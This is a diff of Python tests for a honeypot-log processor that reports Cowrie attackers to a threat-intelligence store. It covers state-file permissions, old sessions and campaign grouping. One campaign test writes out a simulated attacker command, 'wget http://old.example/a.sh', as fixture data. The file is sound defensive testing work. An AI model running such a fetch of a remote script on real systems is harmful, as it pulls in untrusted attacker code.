@@ -31,22 +31,33 @@ def test_a_log_lists_its_attacker_once_however_often_it_is_sent(run, log, vedett
     append(log, visit("once", src_ip="192.0.2.101"))
     state = log.with_name("state.db")
 
-    first, second = run(*COWRIE), run(*COWRIE)
+    first, second = run(*COWRIE, "--fresh"), run(*COWRIE)
     assert state.stat().st_mode & 0o777 == 0o600
     state.unlink()
     forgetful = run(*COWRIE, "--historic")
 
     assert (counts(first)["Sent"], counts(second)["Sent"], forgetful.returncode) == (1, 0, 0)
-    assert "--historic" in first.stdout
+    assert "--fresh counts them as attacks of today" in first.stdout
     found = vedette.intel.lookup("192.0.2.101")
     assert (found.listed, found.sightings) == (True, 1)
 
 
-def test_historic_reports_carry_the_time_of_their_session(run, log, vedette):
+def test_an_old_session_carries_its_own_time_and_lists_nobody(run, log, vedette):
     append(log, visit("historic", src_ip="192.0.2.102"))
 
-    assert "--historic" not in run(*COWRIE, "--historic").stdout
-    assert vedette.intel.lookup("192.0.2.102").first_seen == START
+    assert "1 of the sessions were over 14 days old, and probably too old" in run(*COWRIE).stdout
+    found = vedette.intel.lookup("192.0.2.102")
+    assert (found.first_seen, found.listed) == (START, False)
+
+
+def test_old_sessions_still_form_a_campaign(run, log, vedette):
+    attackers = [f"192.0.2.{host}" for host in range(106, 110)]
+    for address in attackers:
+        fetch = line("command.input", address, input="wget http://old.example/a.sh", src_ip=address)
+        append(log, [fetch, line("session.closed", address, src_ip=address)])
+
+    assert counts(run(*COWRIE))["In campaigns"]
+    assert all(vedette.intel.lookup(address).campaigns for address in attackers)
 
 
 def test_a_refused_session_is_named_once_and_holds_up_no_other(run, log):
